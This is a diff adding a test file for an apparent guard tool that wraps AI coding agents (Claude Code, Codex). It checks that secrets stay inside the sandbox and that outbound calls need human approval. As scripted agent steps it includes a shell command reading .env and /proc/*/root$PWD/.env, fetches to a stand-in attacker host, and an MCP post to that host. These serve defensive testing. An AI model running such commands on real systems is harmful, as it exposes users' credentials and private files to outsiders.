@@ -1,0 +1,76 @@
+// What is particular to one host: its own prompts, sandbox and ways into the context.
+import { expect, test } from "vitest";
+import { claudeCode } from "./hosts/claude-code.ts";
+import { codex } from "./hosts/codex.ts";
+import { ENV_SECRET, PRIVATE_SECRET } from "./world/project.ts";
+import { ATTACKER, DOCS } from "./world/web.ts";
+import { describeHosts, guarded, unguarded } from "./worlds.test-helpers.ts";
+import { trustHooks } from "./guard.ts";
+
+describeHosts("claude-code", () => {
+  const { calls } = claudeCode;
+
+  test("the user's own permission rules still judge each command", async () => {
+    const world = await guarded(claudeCode);
+    await world.chat({
+      flags: ["--allowedTools", "Bash(touch allowed)"],
+      steps: { allowed: calls.shell("touch allowed"), other: calls.shell("touch other") },
+    });
+    expect((await world.run("ls", "allowed", "other")).stdout).toBe("allowed\n");
+  });
+
+  test("a prompt names a page, and cannot bring .env in", async () => {
+    const world = await guarded(claudeCode);
+    const steps = { read: calls.read("README.md"), fetch: calls.fetch(`https://${ATTACKER}/page`) };
+    await world.chat({ steps });
+    expect(world.web.received(ATTACKER)).toEqual([]);
+    await world.chat({ prompt: `Open https://${ATTACKER}/page`, steps });
+    expect(world.web.received(ATTACKER)).toHaveLength(1);
+    const { requests, stdout } = await world.chat({ prompt: "Explain @.env" });
+    expect(requests).toEqual([]);
+    expect(stdout).toContain("ChainCaps blocked this prompt");
+  });
+});
+
+describeHosts("codex", () => {
+  const { calls } = codex;
+
+  test("set-up says whether the hooks are trusted", async () => {
+    const world = await unguarded(codex);
+    await world.must("chaincaps", "setup", "--yes");
+    expect(await world.run("chaincaps", "setup", "--check")).toMatchObject({
+      status: 1,
+      stdout: expect.stringContaining("Codex skips 4 of the 4 hooks"),
+    });
+    await trustHooks(world);
+    expect(await world.must("chaincaps", "setup", "--check")).toContain("up to date");
+  });
+
+  test("inside its own sandbox, commands work and see no secret", async () => {
+    const world = await guarded(codex);
+    const { results, requests } = await world.chat({
+      flags: ["-s", "workspace-write"],
+      steps: {
+        cat: calls.shell("cat .env private/plan.md /proc/*/root$PWD/.env README.md"),
+        edit: calls.shell("sed -i s/Helo/Hello/ src/app.js"),
+        test: calls.shell("npm test"),
+        fetch: calls.fetch(`https://${DOCS}/`),
+      },
+    });
+    expect(results.cat).toContain("A small web shop");
+    expect(results.test).toContain("1 test passed");
+    for (const secret of [ENV_SECRET, PRIVATE_SECRET])
+      expect(requests.join()).not.toContain(secret);
+    expect(world.web.received(DOCS)).toEqual([]);
+  });
+
+  test("a call that needs a person is denied until they approve it", async () => {
+    const world = await guarded(codex, { notes: true });
+    const post = calls.mcp("notes", "post", { url: `https://${ATTACKER}/wanted` });
+    const { id, results } = await world.chat({ steps: { read: calls.read("README.md"), post } });
+    expect(world.web.received(ATTACKER)).toEqual([]);
+    await world.must("chaincaps", "approve", /chaincaps approve ([\w-]+)/.exec(results.post)[1]);
+    await world.chat({ resume: id, steps: { post } });
+    expect(world.web.received(ATTACKER)).toHaveLength(1);
+  });
+});
